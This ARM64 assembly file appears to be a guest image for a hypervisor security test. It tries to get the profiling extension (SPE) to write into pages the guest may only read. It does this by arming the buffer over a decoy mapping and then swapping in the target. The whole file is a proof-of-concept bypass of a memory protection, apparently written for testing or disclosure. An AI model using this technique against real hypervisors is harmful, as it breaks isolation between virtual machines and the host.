/* SPDX-License-Identifier: Apache-2.0 */
/*
 * Makes SPE write to pages that the guest has only ever read. A pin would make them writable, so
 * the guest enables its buffer over a decoy, and then maps the target at the same address.
 */
#include "aim.h"

#define PMSCR		s3_0_c9_c9_0
#define PMSICR		s3_0_c9_c9_2
#define PMSIRR		s3_0_c9_c9_3
#define PMSFCR		s3_0_c9_c9_4
#define PMBLIMITR	s3_0_c9_c10_0
#define PMBPTR		s3_0_c9_c10_1
#define PMBSR		s3_0_c9_c10_3
#define PMSCR_E1SPE	2

#define TCR		0x1b5993519	/* 39 bits, 4 KiB pages, cacheable tables, no TTBR1 */
#define SCTLR_M_C_I	0x30d01805
#define BLOCK		0x701
#define TABLE		3
#define BUFFER		0xc0000000
#define SPINS		50000

	.macro set register, value
	ldr	x0, =\value
	msr	\register, x0
	.endm

	/* Break, then make. */
	.macro map_buffer address
	str	xzr, [x21]
	dsb	ish
	tlbi	vmalle1
	dsb	ish
	ldr	x0, =\address | BLOCK
	str	x0, [x21]
	dsb	ish
	isb
	.endm

	/* The header of a Linux Image */
	.globl _start
_start:	b	start
	.long 0
	.quad 0, 0x10000, 0, 0, 0, 0
	.ascii "ARM\x64"
	.long 0

start:	set	mair_el1, 0xff
	set	tcr_el1, TCR
	adr	x0, level1
	msr	ttbr0_el1, x0
	isb
	set	sctlr_el1, SCTLR_M_C_I
	isb

	ldr	x20, =AIM_MAILBOX
	adr	x21, level2
	mov	x0, #AIM_READY
	str	x0, [x20]
1:	ldar	x0, [x20]
	cmp	x0, #AIM_GO
	b.ne	1b

	/* A page at a time, as the monitor may notice one of these changes in time, and pin. */
	mov	x22, #0
round:	ldr	x0, =AIM_TARGET
	ldr	x0, [x0, x22]
	map_buffer AIM_DECOY
	msr	PMBSR, xzr
	msr	PMSFCR, xzr
	msr	PMSICR, xzr
	set	PMSIRR, 256
	ldr	x0, =BUFFER
	add	x0, x0, x22
	msr	PMBPTR, x0
	add	x0, x0, #AIM_BUFFER_SIZE
	orr	x0, x0, #1
	msr	PMBLIMITR, x0
	isb

	map_buffer AIM_TARGET
	set	PMSCR, PMSCR_E1SPE
	isb
	ldr	x0, =SPINS
1:	subs	x0, x0, #1
	b.ne	1b
	msr	PMSCR, xzr
	isb
	hint	#17			/* psb csync */
	dsb	nsh
	msr	PMBLIMITR, xzr
	isb
	add	x22, x22, #AIM_BUFFER_SIZE
	cmp	x22, #AIM_TARGET_SIZE
	b.ne	round

	mov	x0, #AIM_DONE
	stlr	x0, [x20]
1:	wfi
	b	1b
	.ltorg

	.balign 4096
level1:	.quad 0, 0, AIM_RAM | BLOCK, AIM_RAM + (level2 - _start) + TABLE
	.balign 4096
level2:	.skip 4096
